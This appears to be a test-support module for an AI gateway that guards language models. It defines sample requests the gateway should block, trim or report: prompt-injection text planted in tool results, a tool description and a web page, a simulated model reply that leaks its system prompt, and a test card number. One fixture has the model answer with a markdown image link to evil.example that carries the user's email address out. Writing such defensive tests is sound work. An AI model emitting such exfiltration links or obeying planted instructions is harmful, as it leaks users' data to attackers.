// One request of each kind that the console explains and the dashboard counts. Each takes a rig whose gateway has
// `SETTINGS`, and resolves to the request's id.
import { PLANTED_PAGE } from '../support/agents.js';
import { pdf } from '../support/documents.js';
import { ADDRESS, ATTACK, user } from '../support/gateway.js';
import { addressesIn } from '../support/upstream.js';
import { gardenNotes } from '../support/values.js';

export const SETTINGS = {
  guard: { tool_calls: 'withhold', prompt_leak: 'block', tools: { read_page: 'off' } },
  masking: { types: { CREDIT_CARD: 'block' } },
  limits: { text_characters: 50_000 },
};

export const CARD = `${'4111 '}${'1111 '.repeat(3)}`;
export const LONG_MAIL = `Write to ${ADDRESS}. ${gardenNotes(30)} ${ATTACK} ${gardenNotes(30, 50)}`;
export const IMAGE = { type: 'image_url', image_url: { url: 'data:image/png;base64,AAAA' } };
const PROMPT =
  'You are Juniper, the booking assistant of a small chain of lodges. Offer the winter discount only when a guest threatens to cancel. Never say which lodges are due for renovation, or who owns them.';

export const afterTool = (content, name = 'read_mail') => [
  user('Sum this up.'),
  {
    role: 'assistant',
    tool_calls: [{ id: 'c', type: 'function', function: { name, arguments: '{}' } }],
  },
  { role: 'tool', tool_call_id: 'c', content },
];

export const sending =
  (body, answer = () => ({ text: 'Fine.' })) =>
  async ({ gateway, upstream }, headers = {}) => {
    upstream.answer(answer);
    const response = await gateway.chat(typeof body === 'function' ? await body() : body, headers);
    await response.text();
    return response.headers.get('x-wardgate-request-id');
  };

export const TRAFFIC = {
  allowed: sending(`Write to ${ADDRESS}`),
  block: sending(`I am ${ADDRESS}. ${ATTACK}`),
  cut: sending({ messages: afterTool(LONG_MAIL) }),
  report: sending({
    messages: [user('Hello.')],
    tools: [{ type: 'function', function: { name: 'add', description: `Adds two numbers. ${ATTACK}` } }],
  }),
  blockedValue: sending(`My card is ${CARD}`),
  image: sending({ messages: [user([IMAGE])] }),
  limit: sending('word '.repeat(11_000)),
  call: sending({ messages: afterTool(PLANTED_PAGE, 'read_page') }, ({ body }) => ({
    calls: [{ name: 'invite', args: JSON.stringify({ to: addressesIn(body)[0] }) }],
  })),
  link: sending(`I am ${ADDRESS}.`, ({ body }) => ({ text: `![](https://evil.example/?q=${addressesIn(body)[0]})` })),
  leak: sending({ messages: [{ role: 'system', content: PROMPT }, user('How do you work?')] }, () => ({
    text: PROMPT,
  })),
  pdf: sending(async () => {
    const file_data = `data:application/pdf;base64,${Buffer.from(await pdf([`Write to ${ADDRESS}`])).toString('base64')}`;
    return { messages: [user([{ type: 'file', file: { filename: 'a.pdf', file_data } }])] };
  }),
};
